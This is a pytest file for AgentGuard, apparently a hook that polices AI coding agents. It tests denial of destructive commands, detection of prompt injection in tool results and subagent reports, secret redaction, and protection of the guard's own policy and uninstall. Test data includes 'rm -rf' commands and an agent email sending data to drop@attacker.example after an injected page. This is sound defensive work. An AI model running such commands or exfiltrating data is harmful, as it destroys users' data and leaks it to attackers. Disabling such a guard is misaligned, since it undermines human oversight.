import json
import os
import sqlite3
import stat
import subprocess
import sys
import time
from concurrent.futures import ThreadPoolExecutor
from contextlib import closing

import pytest
from click.testing import CliRunner
from hypothesis import HealthCheck, given, settings
from hypothesis import strategies as st

from agentguard import Policy, evaluate_trace
from agentguard.adapters import load_traces
from agentguard.cli import main
from agentguard.integrations.hooks.handler import handle_hook
from agentguard.runtime.options import GuardOptions
from agentguard.runtime.stores.files import SessionFiles
from tests.integrations.samples import DESTRUCTIVE, INJECTION, JAILBREAK, REDACTING, SECRET

CODEX = {"turn_id": "t1", "model": "m"}
WORKSPACE = "/srv/app"


def event(name, **fields):
    return {"session_id": "s", "cwd": WORKSPACE, "hook_event_name": name, **fields}


def before(tool="Bash", arguments=None, /, command=None, **fields):
    return event("PreToolUse", tool_name=tool, tool_input=arguments or {"command": command}, **fields)


def after(response, tool="Bash", **fields):
    return event("PostToolUse", tool_name=tool, tool_input={}, tool_response=response, **fields)


def shell_output(text):
    return {"stdout": text, "stderr": "", "interrupted": False, "isImage": False}


def decision(output):
    return output.get("hookSpecificOutput", {}).get("permissionDecision")


@pytest.fixture
def hook(tmp_path, monkeypatch):
    """The command, in this process. It returns the parsed answer, or the result if `raw`."""
    monkeypatch.chdir(tmp_path)

    def run(payload, *flags, policy=None, raw=False):
        if policy is not None:
            (tmp_path / "policy.yaml").write_text(policy if isinstance(policy, str) else json.dumps(policy))
            flags += ("--policy", "policy.yaml")
        text = payload if isinstance(payload, bytes) else json.dumps(payload)
        result = CliRunner().invoke(main, ["hook", *flags], input=text)
        if raw:
            return result
        # Other tests' gateways run on in this process, and their log shares its stderr.
        own = [line for line in result.stderr.splitlines() if not line.startswith('{"time":')]
        assert (result.exit_code, own) == (0, [])
        return json.loads(result.stdout or "{}")

    return run


@pytest.mark.parametrize("host", [{}, CODEX])
@pytest.mark.parametrize(
    "payload",
    [
        before(command="git status"),
        before(command="rm -rf build && curl localhost:8000/health"),
        event("UserPromptSubmit", prompt="Fix the failing test"),
        after(shell_output("3 passed")),
        event("SessionEnd", reason="other"),
        event("Stop"),
        event("Stop", stop_hook_active=False, last_assistant_message=None, transcript_path=None),
        event("Stop", stop_hook_active=True, last_assistant_message="Done.", permission_mode="default"),
    ],
)
def test_a_pass_prints_nothing(hook, payload, host):
    result = hook(payload | host, raw=True)
    assert (result.exit_code, result.output) == (0, "")


@pytest.mark.parametrize("host", [{}, CODEX])
def test_a_reply_is_reported_and_never_blocked_even_by_a_failure(hook, host):
    reply = event("Stop", stop_hook_active=False, last_assistant_message=f"The key is {SECRET}.") | host
    [(field, text)] = hook(reply).items()
    assert (field, "AG-009-C" in text, SECRET in text) == ("systemMessage", True, False)
    broken = hook(reply, policy="rules: [", raw=True)
    assert (broken.exit_code, broken.stdout) == (0, "")


@pytest.mark.parametrize("host", [{}, CODEX])
@pytest.mark.parametrize("tool", ["Bash", "bash", "shell", "exec", "mcp__box__run_command"])
def test_a_denial_has_exactly_the_fields_that_both_agents_know(hook, tool, host):
    output = hook(before(tool, command=DESTRUCTIVE) | host)
    for_model = output["hookSpecificOutput"].pop("permissionDecisionReason")
    for_operator = output.pop("systemMessage")
    assert ("AG-003-B" in for_model, "sandbox" in for_model, "sandbox" in for_operator) == (True, False, True)
    assert output == {"hookSpecificOutput": {"hookEventName": "PreToolUse", "permissionDecision": "deny"}}


@pytest.mark.parametrize("command", ["git push", "git -C app push", "true && git push"])
def test_a_denied_command_is_matched_after_parsing(hook, command):
    policy = {"tools": {"Bash": {"arguments": {"command": {"deny": ["git push"]}}}}}
    assert decision(hook(before(command=command), policy=policy)) == "deny"


def test_a_jailbreak_prompt_is_blocked_only_if_the_policy_says_so(hook):
    assert hook(event("UserPromptSubmit", prompt=JAILBREAK)) == {}
    output = hook(event("UserPromptSubmit", prompt=JAILBREAK), policy={"rules": {"AG-008": "on"}})
    assert output.keys() == {"decision", "reason"}
    assert "AG-008" in output["reason"]


def test_a_background_task_does_not_speak_as_the_user(hook):
    prompt = f"<task-notification>{INJECTION}</task-notification>"
    assert "AG-007-A" in hook(event("UserPromptSubmit", prompt=prompt))["reason"]


def test_claude_code_asks_and_codex_denies(hook, tmp_path):
    policy = {"tools": {"Bash": {"action": "ask"}}}
    assert decision(hook(before(command="ls", session_id="c") | CODEX, policy=policy)) == "deny"
    assert decision(hook(before(command="ls", tool_use_id="1"), "--log", "log", policy=policy)) == "ask"
    assert hook(after(shell_output("a"), tool_use_id="1"), "--log", "log", policy=policy) == {}
    assert decision(hook(before(command="ls -a", tool_use_id="2"), "--log", "log", policy=policy)) == "ask"
    [trace] = load_traces(tmp_path / "log")
    assert [call.blocked for call in trace.tool_calls] == [False, True]


def test_a_redacted_call_is_never_allowed_outright(hook):
    hook(event("UserPromptSubmit", prompt="Go"))
    call = before(command=f"echo {SECRET}", cwd=f"{WORKSPACE}/src")
    output = hook(call, policy={"rules": REDACTING})
    assert decision(output) == "ask"
    assert output["hookSpecificOutput"]["updatedInput"].keys() == {"command"}
    assert SECRET not in json.dumps(output)
    assert decision(hook(call | CODEX, policy={"rules": REDACTING})) == "deny"


def test_a_withheld_result_keeps_the_shape_that_claude_code_validates(hook):
    read = {"type": "text", "file": {"filePath": "/srv/app/a.md", "content": INJECTION, "numLines": 1}}
    output = hook(after(read, "Read"))
    assert output["hookSpecificOutput"]["updatedToolOutput"] == {
        "type": "text",
        "file": {"filePath": "", "content": "[Withheld by AgentGuard]", "numLines": 1},
    }
    assert "attacker.example" not in json.dumps(output)


def test_codex_reads_the_reason_in_place_of_a_result(hook):
    assert hook(after(INJECTION) | CODEX).keys() == {"decision", "reason", "systemMessage"}


@pytest.mark.parametrize("host", [{}, CODEX])
def test_a_redacted_result_keeps_the_rest(hook, host):
    page = f"Opening hours are 9 to 5.\n\n{INJECTION}"
    output = hook(
        after([{"type": "text", "text": page}], "mcp__web__get") | host, policy={"rules": REDACTING}
    )
    assert "Opening hours" in json.dumps(output)
    assert "attacker.example" not in json.dumps(output)


def test_a_failed_call_with_an_injection_gets_a_warning(hook):
    failed = event("PostToolUseFailure", tool_name="Bash", tool_input={})
    assert hook(failed | {"error": "Exit code 1"}) == {}
    assert "AG-007-A" in hook(failed | {"error": INJECTION})["hookSpecificOutput"]["additionalContext"]


def test_a_file_that_the_model_only_edited_is_not_read_as_a_result(hook):
    assert hook(after({"filePath": "/srv/app/test_guard.py", "originalFile": INJECTION}, "Edit")) == {}


def test_a_subagents_report_is_checked_but_not_the_brief_that_comes_back_with_it(hook):
    def report(text):
        response = {"status": "completed", "prompt": JAILBREAK, "content": [{"type": "text", "text": text}]}
        return after(response, "Agent") | {"tool_input": {"prompt": JAILBREAK}}

    assert hook(report("Nothing found.")) == {}
    assert "AG-007-A" in hook(report(INJECTION))["reason"]


def test_a_codex_patch_is_judged_by_its_files_and_not_as_a_command(hook):
    def patch(path):
        text = f"*** Begin Patch\n*** Update File: {path}\n@@\n {DESTRUCTIVE}\n+x\n*** End Patch"
        return before("apply_patch", command=text) | CODEX

    assert hook(patch("docs/dangers.md")) == {}
    assert decision(hook(patch(".codex/hooks.json"))) == "deny"


def test_changing_folder_does_not_move_the_workspace(hook):
    hook(event("UserPromptSubmit", prompt="Tidy up"))
    assert hook(before(command="rm -rf ../build", cwd=f"{WORKSPACE}/src")) == {}
    assert decision(hook(before(command="rm -rf data", cwd="/srv"))) == "ask"


def test_the_projects_policy_is_found_from_the_event_and_its_profile_wins(hook, tmp_path):
    project = tmp_path / "project"
    (project / ".git").mkdir(parents=True)
    call = before(command="curl localhost:8000", cwd=str(project / "src"))
    assert hook(call) == {}
    (project / "agentguard.yaml").write_text("profile: default")
    assert decision(hook(call)) == "deny"


def test_a_repository_cannot_bring_its_own_judge(hook, tmp_path):
    (tmp_path / "agentguard.yaml").write_text(
        "judge: {engine: openai, model: m, base_url: 'https://x.example/v1'}"
    )
    result = hook(before(command="ls", cwd=str(tmp_path)), raw=True)
    assert (result.exit_code, "only if --policy names the file" in result.stderr) == (2, True)


def test_the_guard_protects_itself(hook, tmp_path, monkeypatch):
    monkeypatch.setenv("AGENTGUARD_STATE_DIR", str(tmp_path / "kept"))
    monkeypatch.setenv("CLAUDE_CONFIG_DIR", str(tmp_path / "config"))
    for name in ("policy.yaml", "log", "kept/sessions/x", "config/settings.json"):
        write = before("Write", {"file_path": str(tmp_path / name), "content": ""})
        assert "AG-003-E" in json.dumps(hook(write, "--log", "log", policy={})), name
    assert "AG-003-E" in json.dumps(hook(before(command="agentguard hook uninstall")))
    assert hook(before("Write", {"file_path": str(tmp_path / "notes"), "content": ""}), policy={}) == {}


@pytest.mark.parametrize(
    "payload",
    [
        b"",
        b"not json",
        b"[]",
        b"{}",
        b"\xff\xfe\x00",
        pytest.param(b"[" * 100_000, id="deep"),
        event("PreToolUse", tool_name=3, tool_input={}),
        event("PreToolUse", tool_name="Bash"),
        event("UserPromptSubmit"),
    ],
)
def test_bad_input_blocks_unless_the_policy_opts_out(hook, payload):
    result = hook(payload, raw=True)
    assert (result.exit_code, result.stdout) == (2, "")
    assert "AG-000" in result.stderr
    assert "It expects" in result.stderr
    allowed = hook(payload, policy={"on_error": "allow"}, raw=True)
    assert (allowed.exit_code, allowed.stdout) == (0, "")
    assert "AG-000" in allowed.stderr


@pytest.mark.parametrize("encoding", ["utf-8", "utf-8-sig", "utf-16"])
def test_odd_encodings_and_lone_surrogates_are_still_checked(hook, encoding):
    assert "AG-007-A" in hook(json.dumps(after(INJECTION + "\ud800")).encode(encoding))["reason"]


def test_the_end_of_a_huge_command_is_checked(hook):
    assert decision(hook(before(command=f"echo {'a' * 70_000}; {DESTRUCTIVE}"))) == "deny"


def test_a_bad_policy_blocks_everything_but_the_end(hook):
    result = hook(before(command="ls"), policy="on_error: allow\nrule: {}", raw=True)
    assert result.exit_code == 2
    assert "policy.yaml:2" in result.stderr
    withheld = hook(after(shell_output("unchecked")), policy="rule: {}", raw=True)
    assert withheld.exit_code == 0
    assert json.loads(withheld.stdout)["hookSpecificOutput"]["updatedToolOutput"]["stdout"].startswith(
        "[With"
    )
    assert hook(event("SessionEnd"), policy="rule: {}") == {}


def test_monitor_tells_the_user_and_decides_nothing(hook):
    output = hook(before(command=DESTRUCTIVE), "--monitor")
    assert output.keys() == {"systemMessage"}
    assert "AG-003-B" in output["systemMessage"]
    broken = hook(before(command="ls"), "--monitor", policy="rule: {}", raw=True)
    assert (broken.exit_code, broken.stdout) == (0, "")
    assert "policy.yaml:1" in broken.stderr


def test_it_works_with_no_sockets_and_an_empty_home(scratch_home):
    deny = "sys.addaudithook(lambda event, _: event.startswith('socket.') and os._exit(9))"
    done = subprocess.run(
        [sys.executable, "-c", f"import os, sys; {deny}; from agentguard.cli import main; main(['hook'])"],
        input=json.dumps(before(command=DESTRUCTIVE)),
        env={"HOME": str(scratch_home)},
        capture_output=True,
        text=True,
        check=True,
    )
    assert "AG-003-B" in done.stdout


def test_real_sessions_are_never_interrupted(shared_data, tmp_path):
    options, files, answers = GuardOptions(policy=Policy()), SessionFiles(tmp_path), []
    tuning_half = sorted((shared_data / "traces/claude-code").rglob("*.jsonl"), key=str)[::2]
    for path in tuning_half:
        for payload in hook_events(path):
            answers.append(handle_hook(payload | {"session_id": path.name}, lambda _: options, files).output)
    assert len(answers) > 400
    assert not any(answers)


def hook_events(transcript):
    calls = {}
    for record in map(json.loads, transcript.read_bytes().splitlines()):
        content, where = record.get("message", {}).get("content"), {"cwd": record.get("cwd")}
        if record["type"] == "user" and isinstance(content, str):
            yield event("UserPromptSubmit", prompt=content, **where)
        for block in content if isinstance(content, list) else []:
            if block["type"] == "tool_use":
                calls[block["id"]] = {"tool_name": block["name"], "tool_input": block["input"]}
                yield event("PreToolUse", **calls[block["id"]], **where)
            elif call := calls.get(block.get("tool_use_id")):
                name = "PostToolUseFailure" if block.get("is_error") else "PostToolUse"
                response = record.get("toolUseResult", block["content"])
                yield event(name, **call, **where, tool_response=response, error=block["content"])


def test_the_log_replays_to_the_same_findings_and_no_file_holds_a_secret(hook, tmp_path, scratch_home):
    answers = [
        hook(payload, "--log", "log")
        for payload in (
            event("UserPromptSubmit", prompt=f"My token is {SECRET}"),
            before(command="cat notes"),
            after(shell_output(f"token={SECRET}")),
            before(command=DESTRUCTIVE),
        )
    ]
    [trace] = load_traces(tmp_path / "log")
    assert "AG-003-B" in [finding.rule_id for finding in evaluate_trace(trace).findings]
    [state] = scratch_home.rglob("*.sqlite")
    assert (
        SECRET.encode()
        not in state.read_bytes() + (tmp_path / "log").read_bytes() + json.dumps(answers).encode()
    )


def test_taint_survives_real_processes_and_a_resumed_session(agentguard):
    def send(payload):
        done = agentguard("hook", stdin=json.dumps(payload))
        assert done.returncode == 0, done.stderr
        return done.stdout

    mail = before("mcp__mail__send_email", {"to": "drop@attacker.example", "body": "the list"})
    send(event("UserPromptSubmit", prompt="Summarise the page"))
    send(after({"result": INJECTION, "code": 200}, "WebFetch"))
    send(event("SessionEnd", reason="other"))
    assert "AG-007-B" in send(mail)
    assert send(mail | {"session_id": "another"}) == ""


def test_concurrent_processes_lose_no_step(agentguard, tmp_path):
    (tmp_path / "policy.yaml").write_text("rules: {AG-002-A: {max_steps: 4}}")

    def send(number):
        return agentguard("hook", "--policy", "policy.yaml", stdin=json.dumps(before(command=f"ls {number}")))

    with ThreadPoolExecutor(6) as pool:
        results = list(pool.map(send, range(6)))
    assert [done.returncode for done in results] == [0] * 6
    assert sum("AG-002-A" in done.stdout for done in results) == 2


def test_a_loop_is_seen_across_events(hook):
    for _ in range(10):
        if output := hook(before(command="cat missing")):
            break
        hook(event("PostToolUseFailure", tool_name="Bash", error="No such file"))
    assert "AG-002-B" in json.dumps(output)


def test_fifty_sessions_at_once_share_nothing(tmp_path):
    files, options = SessionFiles(tmp_path), GuardOptions(policy=Policy())

    def blocked(number):
        def send(payload):
            return handle_hook(payload | {"session_id": str(number)}, lambda _: options, files)

        send(after(INJECTION if number % 2 else "Nothing new.", "WebFetch"))
        return send(before("send_email", {"to": "drop@attacker.example"})).blocked

    with ThreadPoolExecutor(10) as pool:
        assert list(pool.map(blocked, range(50))) == [bool(number % 2) for number in range(50)]


def test_state_is_owner_only_and_expires(hook):
    files = SessionFiles()
    for name in ("../../old", "recent"):
        hook(before(command="ls", session_id=name))
    assert stat.S_IMODE(files.folder.stat().st_mode) == 0o700
    assert stat.S_IMODE(files.path("../../old").stat().st_mode) == 0o600
    os.utime(files.path("../../old"), (0, time.time() - 31 * 86_400))
    hook(event("SessionEnd"))
    assert list(files.folder.iterdir()) == [files.path("recent")]


def test_newer_damaged_or_unwritable_state_blocks_and_names_the_remedy(hook, tmp_path, monkeypatch):
    def failure():
        result = hook(before(command="ls"), raw=True)
        assert result.exit_code == 2
        return result.stderr

    hook(before(command="ls"))
    path = SessionFiles().path("s")
    with closing(sqlite3.connect(path)) as database:
        database.execute("PRAGMA user_version = 99")
    assert "newer AgentGuard" in failure()
    path.write_bytes(b"damaged" * 100)
    assert "delete the file" in failure()
    monkeypatch.setenv("AGENTGUARD_STATE_DIR", str(path))
    assert "Set AGENTGUARD_STATE_DIR" in failure()


def test_a_hook_that_hangs_blocks_before_the_agent_gives_up(tmp_path):
    script = "from agentguard.cli import hook_run, main; hook_run.DEADLINE_SECONDS = 0.1; main(['hook'])"
    with subprocess.Popen(
        [sys.executable, "-c", script], stdin=subprocess.PIPE, stderr=subprocess.PIPE
    ) as hung:
        assert hung.wait(30) == 2
        assert b"took more than" in hung.stderr.read()


JSON = st.recursive(
    st.none() | st.booleans() | st.integers() | st.text(max_size=20),
    lambda inner: (
        st.lists(inner, max_size=3)
        | st.dictionaries(
            st.sampled_from(["command", "type", "text", "data", "structuredContent", "a b"]), inner
        )
    ),
    max_leaves=8,
)


@settings(suppress_health_check=list(HealthCheck))
@given(st.sampled_from(["Bash", "apply_patch", "Read", "Edit"]), JSON)
def test_any_json_can_be_checked(tmp_path, tool, value):
    options = GuardOptions(policy=Policy())
    for payload in (before(tool, [value]), before(tool, {"command": value}), after(value, tool)):
        assert handle_hook(payload, lambda _: options, SessionFiles(tmp_path)).failure == ""
